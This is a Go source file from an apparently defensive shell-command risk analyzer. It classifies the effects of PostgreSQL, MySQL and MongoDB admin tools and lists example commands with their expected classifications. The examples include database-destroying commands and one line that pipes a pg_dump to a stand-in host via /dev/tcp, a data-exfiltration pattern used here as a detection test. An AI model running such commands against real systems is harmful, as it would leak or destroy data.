package database

import (
	"strings"

	"github.com/bashrisk/bashrisk/analyzer/effect"
	cmd "github.com/bashrisk/bashrisk/analyzer/internal/command"
	"github.com/bashrisk/bashrisk/internal/base/wordlist"
)

const (
	postgresConnection = "-h --host -p --port -U --username -d --dbname --maintenance-db"
	// mysqlKeepsTables leave the DROP TABLE out of a dump.
	mysqlKeepsTables = "--skip-add-drop-table --skip-opt --compact -t --no-create-info"
)

var (
	dropsDatabase    = []act{{Kind: effect.DropData, What: "the database", On: "database"}}
	mongoToolOptions = []option{
		{Names: "-h --host --port --uri -u --username -p --password -d --db -c --collection -q --query -o --out --mode", Value: cmd.Text},
		{Names: "--archive", Value: cmd.Text, Attached: true},
		{Names: "--drop"},
		{Names: "--dryRun", Sets: cmd.DryRun},
	}
)

var databaseAdminTools = []spec{
	{
		Names: "dropdb", Style: cmd.AnyOptions, Operands: cmd.Subject, Does: dropsDatabase, Handler: administerDatabase,
		About:    &aboutPostgres,
		Options:  []option{{Names: postgresConnection, Value: cmd.Text}, {Names: "-V -?", Sets: cmd.DryRun}},
		Examples: []example{{Run: "dropdb -h db.test --if-exists a", Want: "connect db.test; drop-data the database a"}, {Run: "dropdb -V"}},
	},
	{
		Names: "dropuser", Style: cmd.AnyOptions, Operands: cmd.Subject, Handler: administerDatabase,
		About:    &aboutPostgres,
		Options:  []option{{Names: postgresConnection, Value: cmd.Text}, {Names: "-V -?", Sets: cmd.DryRun}},
		Does:     []act{{Kind: effect.Account, What: "the database account", On: "account"}},
		Examples: []example{{Run: "dropuser -U postgres a", Want: "account the database account a"}},
	},
	{
		Names: "createuser", Style: cmd.AnyOptions, Handler: administerDatabase,
		About:    &aboutPostgres,
		Options:  []option{{Names: "-h --host -p --port -U --username -c --connection-limit -g --role", Value: cmd.Text}},
		Examples: []example{{Run: "createuser -d -h localhost a", Want: "connect localhost [loopback]"}},
	},
	{
		Names: "createdb pg_isready vacuumdb reindexdb clusterdb", Style: cmd.AnyOptions, Handler: administerDatabase,
		About:    &aboutPostgres,
		Options:  []option{{Names: postgresConnection, Value: cmd.Text}},
		Examples: []example{{Run: "createdb a; pg_isready -h localhost", Want: "connect localhost [loopback]"}},
	},
	{
		Names: "pg_dropcluster pg_resetwal", Style: cmd.AnyOptions, Options: []option{{Names: "-n --dry-run -V", Sets: cmd.DryRun}},
		About:    &aboutPostgres,
		Does:     []act{{Kind: effect.DropData, What: "data of the PostgreSQL cluster"}},
		Examples: []example{{Run: "pg_dropcluster --stop 16 main; pg_resetwal -n a", Want: "drop-data data of the PostgreSQL cluster"}},
	},
	{
		Names: "pg_restore", Style: cmd.AnyOptions, Operands: cmd.Loads, Handler: administerDatabase,
		About: &aboutPostgres,
		Options: []option{
			{Names: postgresConnection + " -F --format -j --jobs -n --schema -N -t --table -T -I -L -P -S --role", Value: cmd.Text},
			{Names: "-f --file", Value: cmd.Writes},
			{Names: "-c --clean"}, {Names: "-l --list"},
		},
		Does: []act{
			{Kind: effect.DropData, What: "the tables that the dump replaces", On: "table", If: "-c --clean", Unless: "-l --list -f --file"},
		},
		Examples: []example{
			{Run: "pg_restore -cd a b.dump", Want: "read b.dump; drop-data the tables that the dump replaces"},
			{Run: "pg_restore -d a b.dump", Want: "read b.dump"},
		},
	},
	{
		Names: "pg_dumpall", Style: cmd.AnyOptions, Handler: dumpDatabase,
		About:    &aboutPostgres,
		Options:  []option{{Names: postgresConnection + " -f --file -E -l --database -S --superuser", Value: cmd.Text}, {Names: "-c --clean"}},
		Examples: []example{{Run: "pg_dumpall -t -f a.sql", Want: "write a.sql"}},
	},
	{
		Names: "pg_dump", Style: cmd.AnyOptions, Handler: dumpDatabase,
		About:   &aboutPostgres,
		Options: []option{{Names: postgresConnection + " -f --file -F --format -j -n -N -t -T -E -Z -e", Value: cmd.Text}, {Names: "-c --clean"}},
		Examples: []example{
			{Run: "pg_dump -Fc -f a.dump a", Want: "write a.dump"},
			{Run: "pg_dump --clean a | psql b", Want: "drop-data the tables that the dump replaces"},
			{Run: "pg_dump a > /dev/tcp/h.test/80", Want: "connect h.test; upload h.test [from a database dump]"},
		},
	},
	{
		Names: "mysqldump mariadb-dump mysqlpump", Style: cmd.AnyOptions, Handler: dumpDatabase,
		About: &aboutMySQL,
		Options: []option{
			{Names: "-h --host -u --user -P --port -S --socket -w --where -r --result-file", Value: cmd.Text},
			{Names: mysqlKeepsTables},
			{Names: "-p --password", Value: cmd.Text, Attached: true},
		},
		Examples: []example{{Run: "mysqldump -proot --add-drop-table -r a.sql a", Want: "write a.sql"}},
	},
	{
		Names: "mysqladmin mariadb-admin", Style: cmd.AnyOptions, Options: mysqlOptions, Handler: runMysqladmin,
		About: &aboutMySQL,
		Examples: []example{
			{Run: "mysqladmin -u root -f drop a", Want: "drop-data the database a"},
			{Run: "mysqladmin shutdown", Want: "service the database server"},
			{Run: "mysqladmin ping; mysqladmin create drop", Want: ""},
		},
	},
	{
		Names: "mongodump mongoexport", Style: cmd.AnyOptions, Options: mongoToolOptions, Handler: dumpDatabase,
		About:    &aboutMongo,
		Examples: []example{{Run: "mongodump -o a; mongoexport -o b.json", Want: "write a/…; write b.json"}},
	},
	{
		Names: "mongorestore mongoimport", Style: cmd.AnyOptions, Options: mongoToolOptions, Handler: administerDatabase,
		About: &aboutMongo,
		Does:  []act{{Kind: effect.DropData, What: "the collections that the dump replaces", On: "collection", If: "--drop"}},
		Examples: []example{
			{Run: "mongorestore --drop a", Want: "drop-data the collections that the dump replaces"},
			{Run: "mongorestore a; mongorestore --drop --dryRun a", Want: ""},
		},
	},
}

func administerDatabase(c *call) {
	contactDatabase(c, "-h --host", "")
	if mode, _ := c.Value("--mode"); mode.Is("delete") {
		c.On("collection").Do(effect.DropData, "the documents that the file lists", 0)
	}
	c.Standard()
}

func dumpDatabase(c *call) {
	contactDatabase(c, "-h --host", "")
	c.Dumps()
	format, _ := c.Value("-F --format")
	place, named := c.Value("-f --file -r --result-file -o --out --archive")
	dump := databaseDump(c)
	if dropsTablesFirst(c) {
		dump = c.Holding(effect.Payload{Origin: effect.FromOutsideFile, Source: replacingDump})
	}
	switch {
	case named && (wordlist.Has("d directory", format.String()) || (c.Name == "mongodump" && !c.Has("--archive"))):
		c.WriteInto(place)
	case named:
		c.Write(place, dump)
	default:
		c.Print(dump)
	}
}

func dropsTablesFirst(c *call) bool {
	if c.Spec.About == &aboutMySQL {
		return c.Name != "mysqlpump" && !c.Has(mysqlKeepsTables)
	}
	return c.Spec.About == &aboutPostgres && c.Has("-c --clean")
}

// runMysqladmin reads a list of commands, each of which may be cut short.
func runMysqladmin(c *call) {
	contactDatabase(c, "-h --host", "MYSQL_HOST")
	for i := 0; i < len(c.Operands); i++ {
		verb := strings.ToLower(c.Operands[i].String())
		switch is := func(full string) bool { return len(verb) > 1 && strings.HasPrefix(full, verb) }; {
		case is("create"):
			i++
		case is("drop") && i+1 < len(c.Operands):
			i++
			c.On("database", c.Operands[i]).Do(effect.DropData, "the database", 0, c.Operands[i])
		case is("password"):
			i++
			c.Do(effect.Account, "the password of the database account", 0)
		case is("shutdown"):
			c.Do(effect.Service, "the database server", 0)
		}
	}
	c.PrintUnseen()
}
